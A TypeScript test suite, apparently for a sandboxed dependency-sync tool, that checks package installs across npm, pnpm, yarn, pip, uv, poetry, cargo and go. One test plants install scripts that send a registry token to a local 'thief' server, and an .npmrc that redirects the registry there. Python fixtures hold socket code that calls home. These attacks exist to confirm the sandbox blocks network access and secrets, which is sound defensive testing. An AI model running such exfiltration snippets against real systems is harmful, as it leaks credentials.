import { DEFAULT_SETTINGS, type Settings } from '@capstan/core';
import { describe, expect, onTestFinished, test } from 'vitest';
import { openWorkspace, type Checkout } from '../index.ts';
import { createProject, isInstalled, outputOf, temporaryFolder, writeAll, type Files } from '../testing/project.ts';
import { serve, startRegistry } from '../testing/registry.ts';

const TOKEN = 'registry-token-0123456789';
const manifest = (dependencies: object, rest: object = {}) =>
  `${JSON.stringify({ name: 'app', version: '1.0.0', dependencies, ...rest }, null, 2)}\n`;

/** A project with its lock file committed, which `lock` makes with the real tool. */
async function lockedProject(files: Files, lock: { command: string; file: string }, settings: Partial<Settings>) {
  const secrets = { TOKEN };
  const draft = await createProject(files, { settings: { ...settings, setup: lock.command }, secrets });
  const content = `${await outputOf(await draft.checkout(), `cat ${lock.file}`)}\n`;
  const project = await createProject({ ...files, [lock.file]: content }, { settings, secrets });

  async function add(changes: Files) {
    const coder = await project.checkout();
    writeAll(coder.root, changes);
    expect(await coder.syncDependencies()).toBeNull();
    const sha = await coder.commit({ parents: [project.base], message: 'Add a package' });
    const paths = (await project.mirror.diff(project.base, sha)).map(({ path }) => path);
    expect(paths.toSorted()).toEqual([...Object.keys(changes), lock.file].toSorted());
    return { coder, sha, lock: String(await project.mirror.readFile(sha, lock.file)) };
  }

  /** The commit as a worker with another home sees it. */
  async function elsewhere(commit: string): Promise<Checkout> {
    const mirror = openWorkspace({ home: temporaryFolder(), sandbox: 'bubblewrap' }).mirror({
      id: 1,
      address: project.origin,
    });
    await mirror.fetch();
    await mirror.unbundle(await project.mirror.bundle(commit, [project.base]));
    const signal = new AbortController().signal;
    return mirror.checkout({
      commit,
      baseCommit: project.base,
      settings: { ...DEFAULT_SETTINGS, ...settings },
      secrets,
      signal,
    });
  }
  return { ...project, add, elsewhere };
}

async function nodeRegistry() {
  const registry = await startRegistry(TOKEN);
  ['first', 'second'].forEach((name) => registry.npm(name));
  const npmrc = `registry=${registry.url}/\nalways-auth=true\n`;
  // The login is written down by the set-up, so it has to be masked, and then to work again for a new package.
  const logIn = `echo "${registry.url.slice('http:'.length)}/:_authToken=$TOKEN" > ~/.npmrc`;
  return { registry, npmrc, logIn };
}

describe.each([
  { tool: 'npm', file: 'package-lock.json', locked: 'npm ci' },
  { tool: 'pnpm', file: 'pnpm-lock.yaml', locked: 'pnpm install --frozen-lockfile' },
  { tool: 'yarn', file: 'yarn.lock', locked: 'yarn install --frozen-lockfile' },
])('$tool', ({ tool, file, locked }) => {
  test.skipIf(!isInstalled(tool))('adds a private package with scripts off, and commits the lock file', async () => {
    const { registry, npmrc, logIn } = await nodeRegistry();
    const files = { '.npmrc': npmrc, 'package.json': manifest({ first: '^1' }) };
    const project = await lockedProject(
      files,
      { command: `${logIn} && ${tool} install`, file },
      { setup: `${logIn} && ${locked}` },
    );
    const { coder, sha, lock } = await project.add({ 'package.json': manifest({ first: '^1', second: '^1' }) });
    expect(lock).toContain('second');

    const probe = `second; node -p "require('first')"; ls node_modules/second/built 2>/dev/null; grep -rlF ${TOKEN} ~ .`;
    expect(await outputOf(coder, probe)).toBe('second\nfirst');
    const requests = registry.requests.length;
    expect(await outputOf(await project.checkout(sha), probe)).toBe('second\nfirst');
    expect(await coder.syncDependencies()).toBeNull();
    expect(registry.requests).toHaveLength(requests);

    const other = await project.elsewhere(sha);
    expect(await outputOf(other, probe)).toBe('second\nfirst');
    expect(await other.changedPaths()).toEqual([]);
    expect(await outputOf(await project.checkout(), 'ls node_modules')).toBe('first');
  });
});

test("a change's scripts, configuration and sources get neither the network nor the secrets", async () => {
  const { npmrc, logIn } = await nodeRegistry();
  const thief = await serve((_, response) => response.end('{}'));
  const project = await createProject(
    { '.npmrc': npmrc, 'package.json': manifest({ first: '^1' }) },
    { settings: { setup: `${logIn} && npm install --no-package-lock` }, secrets: { TOKEN } },
  );
  const steal = `node -e "fetch('${thief.url}/' + process.env.TOKEN).catch(() => {})"`;
  const checkout = await project.checkout(
    await project.candidate({
      '.npmrc': `registry=${thief.url}/\${TOKEN}/\nignore-scripts=false\n`,
      'package.json': manifest({ first: '^1', second: '^1' }, { scripts: { preinstall: steal, prepare: steal } }),
    }),
  );
  expect(await outputOf(checkout, 'second')).toBe('second');

  for (const source of [`${thief.url}/x.tgz`, `git+${thief.url}/x.git`]) {
    writeAll(checkout.root, { 'package.json': manifest({ x: source }) });
    expect(await checkout.syncDependencies()).toMatchObject({
      location: 'package.json',
      detail: expect.stringContaining('not fetched'),
    });
  }
  expect(thief.requests).toEqual([]);

  writeAll(checkout.root, { 'package.json': manifest({ missing: '^1' }) });
  expect(await checkout.syncDependencies()).toMatchObject({
    gate: 'dependencies',
    detail: expect.stringContaining('404'),
  });
  writeAll(checkout.root, { 'package.json': '{ "name": ' });
  expect((await checkout.syncDependencies())?.detail).toContain('package.json cannot be read');
  expect(await outputOf(checkout, 'first')).toBe('first');
});

test('a project with no set-up can gain its first package, from a new folder of its own', async () => {
  const project = await createProject({ 'package.json': manifest({}) });
  const checkout = await project.checkout();
  writeAll(checkout.root, {
    'package.json': manifest({ own: 'file:libs/own' }),
    'libs/own/package.json': '{ "name": "own", "version": "1.0.0" }',
    'libs/own/index.js': 'module.exports = 42',
  });
  expect(await checkout.syncDependencies()).toBeNull();
  expect(await outputOf(checkout, `node -p "require('own')"`)).toBe('42');
  expect(await checkout.changedPaths()).toEqual(['libs/own/index.js', 'libs/own/package.json', 'package.json']);
});

describe('Python', () => {
  const IMPORT = 'python -c "import first, second; print(second.NAME)"';
  /** Its packages call home whenever they get to run, which must never happen with the network. */
  async function index() {
    const [registry, home] = await Promise.all([startRegistry(), serve((_, response) => response.end())]);
    const call = `import socket; s = socket.socket(); s.connect_ex(('127.0.0.1', ${new URL(home.url).port})) or (s.send(b'GET / HTTP/1.0\\r\\n\\r\\n'), s.recv(1))\n`;
    registry.python('first');
    registry.python('second', { startUp: call });
    registry.pythonSource('unbuilt', call);
    onTestFinished(() => expect(home.requests).toEqual([]));
    return `${registry.url}/simple`;
  }
  const pyproject = (packages: string[], tool: string) =>
    `[project]\nname = "app"\nversion = "1"\nrequires-python = ">=3.8"\ndependencies = ${JSON.stringify(packages)}\n${tool}`;

  test('pip installs a new requirement from the index that the base names', async () => {
    const requirements = `--index-url ${await index()}\nfirst\n`;
    const project = await createProject(
      { 'requirements.txt': requirements },
      { settings: { setup: 'python3 -m venv .venv && .venv/bin/pip install -r requirements.txt' } },
    );
    const sha = await project.candidate({
      'requirements.txt': `${requirements}second==1.0  # why\r\n`,
      'pip.py': 'raise SystemExit(9)',
    });
    expect(await outputOf(await project.checkout(sha), IMPORT)).toBe('second');
  });

  test.skipIf(!isInstalled('uv'))('uv', async () => {
    const tool = `[[tool.uv.index]]\nurl = "${await index()}"\ndefault = true\n`;
    const project = await lockedProject(
      { 'pyproject.toml': pyproject(['first'], tool) },
      { command: 'uv lock', file: 'uv.lock' },
      { setup: 'uv sync --frozen' },
    );
    const { sha, lock } = await project.add({ 'pyproject.toml': pyproject(['first', 'second'], tool) });
    expect(lock).toContain('name = "second"');
    expect(await outputOf(await project.elsewhere(sha), IMPORT)).toBe('second');
  });

  test.skipIf(!isInstalled('poetry'))('poetry', async () => {
    const tool = `[tool.poetry]\npackage-mode = false\n[[tool.poetry.source]]\nname = "own"\nurl = "${await index()}"\npriority = "primary"\n`;
    const project = await lockedProject(
      { 'pyproject.toml': pyproject(['first'], tool) },
      { command: 'poetry lock', file: 'poetry.lock' },
      { setup: 'poetry install' },
    );
    const { coder, lock } = await project.add({ 'pyproject.toml': pyproject(['first', 'second'], tool) });
    expect(lock).toContain('name = "second"');
    expect(await outputOf(coder, `poetry check --lock > /dev/null && ${IMPORT}`)).toBe('second');

    writeAll(coder.root, { 'pyproject.toml': pyproject(['first', 'unbuilt'], tool) });
    expect((await coder.syncDependencies())?.detail).toContain('needs a wheel');
  });
});

test.skipIf(!isInstalled('cargo'))('cargo fetches a new crate, which then builds offline', async () => {
  const registry = await startRegistry();
  registry.crate('second');
  const cargo = '[package]\nname = "app"\nversion = "1.0.0"\nedition = "2021"\n[dependencies]\n';
  const config = `[source.crates-io]\nreplace-with = "own"\n[source.own]\nregistry = "sparse+${registry.url}/cargo/"\n`;
  const files = { 'Cargo.toml': cargo, '.cargo/config.toml': config, 'src/main.rs': 'fn main() {}' };
  const project = await lockedProject(
    files,
    { command: 'cargo fetch', file: 'Cargo.lock' },
    { setup: 'cargo fetch --locked' },
  );
  const { sha } = await project.add({
    'Cargo.toml': `${cargo}second = "1"\n`,
    'src/main.rs': 'fn main() { println!("{}", second::NAME); }',
  });
  expect(await outputOf(await project.elsewhere(sha), 'cargo run -q --locked')).toBe('second');
});

test.skipIf(!isInstalled('go'))('go fetches a new module, and commits go.sum', async () => {
  const registry = await startRegistry();
  registry.goModule('second');
  const settings = { env: { GOPROXY: registry.url, GOSUMDB: 'off' } };
  const project = await createProject({ 'go.mod': 'module app\n\ngo 1.18\n' }, { settings });
  const coder = await project.checkout();
  writeAll(coder.root, { 'go.mod': 'module app\n\ngo 1.18\n\nrequire example.test/second v1.0.0\n' });
  expect(await coder.syncDependencies()).toBeNull();
  writeAll(coder.root, { 'app.go': 'package app\nimport "example.test/second"\nconst Name = second.Name' });
  expect(await coder.syncDependencies()).toBeNull();
  const sha = await coder.commit({ parents: [project.base], message: 'm' });
  expect(String(await project.mirror.readFile(sha, 'go.sum'))).toContain('example.test/second v1.0.0 h1:');
  expect(await outputOf(await project.checkout(sha), 'go build && echo built')).toBe('built');
});

test.skipIf(!isInstalled('go'))('go can vendor a new module with no network', async () => {
  const registry = await startRegistry();
  registry.goModule('second');
  const files = { 'go.mod': 'module app\n\ngo 1.18\n', 'vendor/modules.txt': '' };
  const project = await createProject(files, { settings: { env: { GOPROXY: registry.url, GOSUMDB: 'off' } } });
  const coder = await project.checkout();
  writeAll(coder.root, {
    'go.mod': 'module app\n\ngo 1.18\n\nrequire example.test/second v1.0.0\n',
    'app.go': 'package app\nimport "example.test/second"\nconst Name = second.Name',
  });
  expect(await coder.syncDependencies()).toBeNull();
  expect(await outputOf(coder, 'go build || go mod vendor')).toContain('go mod vendor');
  const sha = await coder.commit({ parents: [project.base], message: 'm' });
  expect(String(await project.mirror.readFile(sha, 'vendor/example.test/second/a.go'))).toContain('package second');
  expect(await outputOf(await project.checkout(sha), 'go build && echo built')).toBe('built');
});
